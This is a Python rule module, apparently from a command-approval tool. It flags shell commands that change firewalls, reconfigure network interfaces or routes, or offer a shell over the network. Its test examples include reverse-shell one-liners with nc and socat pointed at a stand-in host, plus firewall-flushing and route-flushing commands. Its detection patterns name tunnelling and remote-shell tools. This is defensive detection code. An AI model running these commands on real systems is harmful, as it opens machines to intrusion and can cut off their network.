"""The firewall, interfaces and routes, and shells offered over the network."""

import re

from approvald.model.findings import Tier
from approvald.rules.options import Options
from approvald.rules.registry import handles, rule
from approvald.rules.services.targets import spelled
from approvald.rules.tool import flag_forms
from approvald.shell.command import Command

FIREWALL = rule(
    "network.firewall",
    "changes the firewall",
    safer="list the rules, and tell the user which change is needed",
    scope="run `{}`",
    reach="devices",
    matches=["iptables -F", "ufw disable", "nft flush ruleset", "firewall-cmd --add-port=80/tcp"],
    passes=["iptables -nvL", "ufw status", "nft list ruleset", "firewall-cmd --list-all"],
)
CONFIGURE = rule(
    "network.configure",
    "changes network interfaces, addresses or routes",
    tier=Tier.ASK,
    scope="run `{}`",
    reach="devices",
    matches=["ip link set eth0 down", "ip route flush table main", "ifconfig eth0 down", "nmcli networking off"],
    passes=["ip -br addr", "ip route get 192.0.2.1", "ifconfig eth0", "nmcli device status"],
)
REMOTE_SHELL = rule(
    "network.shell",
    "lets another machine run commands here",
    reach="network",
    matches=["nc -e /bin/sh example.com 4444", "socat TCP:example.com:4444 EXEC:bash"],
    passes=["nc -z localhost 5432", "socat TCP-LISTEN:8080,fork TCP:localhost:80"],
)

flag_forms(
    FIREWALL,
    "iptables ip6tables iptables-nft ip6tables-nft iptables-legacy ip6tables-legacy ebtables arptables",
    "-[AIDRFXPNEZ]|--append|--insert|--delete*|--replace|--flush|--policy|--new*|--rename-chain|--zero",
    valued="-t -j -p -m -s -d -i -o",
)
flag_forms(FIREWALL, "iptables-restore ip6tables-restore", unless="-t|--test")
flag_forms(
    FIREWALL,
    "nft",
    "add*|create*|insert*|replace*|delete*|destroy*|flush*|reset*|rename*, -f|--file",
    unless="-c|--check",
)
flag_forms(FIREWALL, "ufw", "*", unless="status|show|version, app list|info, --dry-run")
flag_forms(
    FIREWALL,
    "firewall-cmd firewall-offline-cmd",
    "--add*|--remove*|--set*|--new*|--delete*|--change*|--panic*|--*reload|--runtime-to*|--lockdown*|--reset*",
)
flag_forms(FIREWALL, "pfctl", "-[defFkKX]", unless="-n", valued="-s -a -t")
flag_forms(FIREWALL, "ipset ipfw conntrack", "add|del|delete|flush|destroy|restore|swap, -[FXD]")
flag_forms(FIREWALL, "socketfilterfw", "--set*|--add*|--remove*|--block*|--unblock*")
flag_forms(FIREWALL, "csf", "-[xfad]|--disable|--stop|--add|--deny")
flag_forms(FIREWALL, "fail2ban-client", "stop|unban|set")

flag_forms(CONFIGURE, "ifconfig iwconfig", "* *", unless="* inet|inet6 $")
flag_forms(CONFIGURE, "ifdown ifup dhclient", unless="-n|--no-act")
flag_forms(CONFIGURE, "route", "add|del|delete|flush|change")
flag_forms(CONFIGURE, "arp", "-[dsf]")
flag_forms(CONFIGURE, "tc bridge", "* add|del|delete|change|replace|set|flush")
flag_forms(CONFIGURE, "brctl", "add*|del*")
flag_forms(CONFIGURE, "ethtool", "-[sKGLAE]|--change")
_NMCLI_CHANGES = "off|up|down|add|del|delete|mod|modify|connect|disconnect"
flag_forms(CONFIGURE, "nmcli", f"* {_NMCLI_CHANGES}, * * {_NMCLI_CHANGES}", secret=True)
flag_forms(CONFIGURE, "netplan", "apply|try|set")
flag_forms(CONFIGURE, "networkctl wg-quick", "up|down|delete|reconfigure")
flag_forms(CONFIGURE, "wg", "set*|addconf|syncconf")
flag_forms(CONFIGURE, "resolvectl", "dns|domain * *, revert")
flag_forms(CONFIGURE, "rfkill", "block")
flag_forms(CONFIGURE, "tailscale", "down|logout")
flag_forms(
    CONFIGURE, "networksetup", "-set*|-create*|-remove*|-delete*|-add*|-order*|-switch*", clusters=False, secret=True
)

flag_forms(REMOTE_SHELL, "ngrok", "tcp 22|*:22")
flag_forms(REMOTE_SHELL, "ttyd gotty", "... *sh")
flag_forms(REMOTE_SHELL, "tmate sshx")
flag_forms(REMOTE_SHELL, "code code-insiders", "tunnel", unless="tunnel status|kill|prune|unregister|help")

_ONLY_ANSWERS = r"(/usr)?(/bin/)?(cat|date|echo [\w ./]*)"  # as a server for a test does
_IP_CHANGES = ("add", "delete", "set", "change", "replace", "flush", "append", "prepend", "restore", "deleteall")


@handles("ip")
def ip(command: Command) -> None:
    valued = "-n -netns -f -family -l -loops -b -batch -rc -rcvbuf"
    options = Options(command.args, valued, in_order=True, clusters=False)
    match options.operands:
        case ["netns", "exec", _, *inner]:
            command.run(inner)
        # Verbs may be cut short. A lone `s` is `set` for a link and `show` for everything else.
        case [subject, "s", *_] if not "link".startswith(subject):
            pass
        case ["xfrm", _, verb, *_] | [_, verb, *_] if any(each.startswith(verb) for each in _IP_CHANGES):
            command.flag(CONFIGURE, spelled(command))
        case _ if options.has("-b -batch"):
            command.flag(CONFIGURE, spelled(command))


@handles("nc ncat netcat")
def netcat(command: Command) -> None:
    runs = "-e -c --exec --sh-exec --lua-exec"
    for program in Options(command.args, f"-p -w -s -i -x -X -q {runs}").values(runs):
        if not re.fullmatch(_ONLY_ANSWERS, program):
            command.flag(REMOTE_SHELL)


@handles("socat")
def socat(command: Command) -> None:
    line = " ".join(arg for arg in command.args if not re.fullmatch(rf"(?i:exec|system):{_ONLY_ANSWERS}", arg))
    if re.search(r"(?i)(^| )(exec|system|shell)\b", line) and re.search(r"(?i)(^| )(tcp|udp|ssl|openssl|sctp)", line):
        command.flag(REMOTE_SHELL)


@handles("ssh autossh")
def reverse_tunnel(command: Command) -> None:
    if any(re.search(r":(localhost|127\.0\.0\.1):22$", way) for way in Options(command.args, "-R").values("-R")):
        command.flag(REMOTE_SHELL)
